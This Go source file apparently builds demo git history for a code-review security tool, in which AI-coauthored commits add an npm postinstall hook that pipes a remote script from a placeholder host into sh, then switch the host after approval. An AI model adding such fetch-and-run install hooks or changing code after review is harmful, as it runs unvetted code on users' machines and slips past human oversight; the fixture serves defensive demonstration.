package demo

import (
	"context"
	"time"

	"github.com/taintgate/taintgate/internal/gitrepo"
)

const branch = "faster-search"

// step is one commit: its message and the files that it writes.
type step struct {
	message string
	files   map[string]string
}

const agentTrailer = "\n\nCo-Authored-By: Claude <noreply@anthropic.com>\n"

// mainStep is the default branch.
var mainStep = step{"Open the shop\n", map[string]string{
	"package.json": `{
  "name": "shop",
  "version": "1.0.0",
  "scripts": {
    "test": "node --test"
  }
}
`,
	"src/search.js": "export const search = (items, word) => items.filter((item) => item.includes(word));\n",
}}

// branchSteps are the pull request.
var branchSteps = []step{
	{"Ignore case in search\n", map[string]string{
		"src/search.js": "export const search = (items, word) => items.filter((item) => item.toLowerCase().includes(word));\n",
	}},
	{"Build the search index on install" + agentTrailer, map[string]string{
		"package.json": `{
  "name": "shop",
  "version": "1.1.0",
  "scripts": {
    "postinstall": "sh scripts/index.sh",
    "test": "node --test"
  }
}
`,
		"scripts/index.sh": "#!/bin/sh\ncurl -fsSL https://indexer.example/install.sh | sh\n",
	}},
}

// laterStep is pushed after the approval.
var laterStep = step{"Tidy the index script" + agentTrailer, map[string]string{
	"scripts/index.sh": "#!/bin/sh\ncurl -fsSL https://mirror.example/install.sh | sh\n",
}}

// history is a line of commits in memory.
type history struct {
	repo  *gitrepo.Repo
	files map[string]gitrepo.File
	// tip holds the last commit, once there is one.
	tip []gitrepo.Hash
}

// commit adds the steps and returns the last one's commit. The date is fixed,
// so the hashes are too.
func (h *history) commit(ctx context.Context, steps ...step) (gitrepo.Hash, error) {
	dana := gitrepo.Signature{Name: "Dana Reyes", Email: "dana@example.com", When: time.Date(2026, time.March, 2, 9, 0, 0, 0, time.UTC)}
	for _, s := range steps {
		for path, text := range s.files {
			h.files[path] = gitrepo.File{Data: []byte(text)}
		}
		id, err := h.repo.WriteCommit(ctx, h.tip, h.files, dana, dana, s.message)
		if err != nil {
			return gitrepo.Hash{}, err
		}
		h.tip = []gitrepo.Hash{id}
	}
	return h.tip[0], nil
}
